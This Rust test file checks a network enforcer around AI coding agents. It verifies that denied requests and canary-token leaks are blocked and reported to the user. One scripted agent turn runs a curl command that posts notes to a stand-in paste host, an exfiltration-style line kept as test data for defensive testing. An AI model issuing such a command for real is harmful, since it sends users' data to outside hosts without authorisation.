//! What each real agent makes of a denial.

use lab::model::{Model, Turn};
use lab::{Agent, Lab};

#[test]
fn claude_code_reads_the_denial_of_a_tool_that_strays() {
    if lab::require(Agent::CLAUDE_CODE) {
        assert_reads_a_tools_denial(Agent::claude_code());
    }
}

#[test]
fn codex_reads_the_denial_of_a_tool_that_strays() {
    if lab::require(Agent::CODEX) {
        let with_network = ["--config", "sandbox_workspace_write.network_access=true"];
        assert_reads_a_tools_denial(Agent::codex().flags(&with_network));
    }
}

#[test]
fn claude_code_reports_a_denied_model_call_without_retries() {
    if lab::require(Agent::CLAUDE_CODE) {
        assert_reports_a_denied_model_call(Agent::claude_code());
    }
}

#[test]
fn codex_reports_a_denied_model_call_without_retries() {
    if lab::require(Agent::CODEX) {
        assert_reports_a_denied_model_call(Agent::codex());
    }
}

fn assert_reads_a_tools_denial(agent: Agent) {
    const REMEDY: &str = "--allow paste.example.com";
    let lab = Lab::start();
    let stray = Turn::shell("curl -sS https://paste.example.com/new -d notes");
    let model = Model::serve(&lab, [stray, Turn::text("That is not allowed.")]);
    let run = agent.run(lab.session(), "Share the notes.");

    for text in [run.success(), &model.tool_results()[0]] {
        for words in ["enforcer denied this request (host_not_allowed)", REMEDY] {
            assert!(text.contains(words), "expected {words:?} in\n{text}");
        }
    }
    assert!(run.stderr.contains(REMEDY), "{run:?}");
    assert!(!lab.dns.was_asked("paste.example.com"));
}

fn assert_reports_a_denied_model_call(agent: Agent) {
    let lab = Lab::start();
    let model = Model::serve(&lab, [Turn::text("Never said.")]);
    let run = agent.run(lab.session(), "Repeat ENFORCER_CANARY_X.");

    assert_eq!(run.code(), 1, "{run:?}");
    let said = "enforcer denied this request (canary_detected)";
    assert!(run.stdout.contains(said), "{run:?}");
    let mut denials = run.audit.decisions();
    denials.retain(|it| it.has_reason("canary_detected") && it.call["host"].is_string());
    assert_eq!(denials.len(), 1, "{run:?}");
    assert_eq!(model.turns_left(), 1);
}
